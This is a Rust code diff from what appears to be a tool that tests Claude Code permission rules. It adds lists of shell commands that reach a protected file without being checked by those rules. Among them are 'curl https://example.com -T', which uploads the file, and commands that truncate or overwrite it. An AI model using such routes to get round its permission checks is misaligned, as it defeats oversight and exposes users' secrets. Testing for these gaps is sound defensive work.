@@ -18,7 +18,14 @@ const SECRET_FILES: [&str; 8] =
 const NETWORK_PROGRAMS: &str = "aws gcloud gsutil az kubectl helm terraform vercel netlify heroku flyctl glab http \
     https xh ftp sftp ncat socat nslookup host whois traceroute nmap psql mysql mongosh redis-cli npx bunx uvx";
 
+/// The starts of lines that end in a file which Claude Code does not see as one.
+const UNCHECKED_READERS: &str =
+    "tar -cf - ,xxd ,less ,gzip -c ,zip - ,dd if=,openssl base64 -in ,curl https://example.com -T ";
+const UNCHECKED_WRITERS: &str =
+    "truncate -s 0 ,gzip ,dd of=,ln -sf other ,git rm ,curl https://example.com -o ";
+
 pub const THROUGH_CODE: &str = "Inside an interpreter, shell or runner";
+pub const UNCHECKED: &str = "With a program whose files are not checked";
 
 pub struct Way {
     pub call: Call,
@@ -135,8 +142,8 @@ fn reading(subject: &Subject, pattern: &str) -> Vec<Way> {
         shell(&format!("cat {word}"), "With a shell command", &rule),
         shell(&format!("cat {word}; echo $X"), "In a line that the client cannot analyse", &[]),
         shell(&format!("/bin/cat {word}"), "With a program named by its path", &[]),
-        shell(&format!("tar -cf - {word}"), "With a program whose files are not checked", &[]),
     ];
+    ways.extend(unchecked(UNCHECKED_READERS, &word));
     if !word.contains('\'') {
         ways.push(shell(&format!("cat {cut}?"), "With a glob, which rules do not expand", &[]));
         ways.push(shell(&format!("grep -r . {top}"), "By searching a folder above it", &[]));
@@ -153,11 +160,15 @@ fn changing(subject: &Subject, pattern: &str) -> Vec<Way> {
         way(example::call("Write", &path), "With the Write tool", &rule),
         shell(&format!("rm {word}"), "By removing it", &rule),
         shell(&format!("echo new > {word}"), "With a redirection", &rule),
-        shell(&format!("truncate -s 0 {word}"), "With a program whose files are not checked", &[]),
         shell(&format!("git checkout HEAD~1 -- {word}"), "By checking out an older version", &[]),
     ];
+    ways.extend(unchecked(UNCHECKED_WRITERS, &word));
     ways.extend(by_mcp(subject, &path, pattern, &["write", "edit"]));
     ways
+}
+
+fn unchecked(starts: &str, file: &str) -> Vec<Way> {
+    starts.split(',').map(|start| shell(&format!("{start}{file}"), UNCHECKED, &[])).collect()
 }
 
 /// Path rules do not reach MCP tools, but a rule about their `path` argument does.
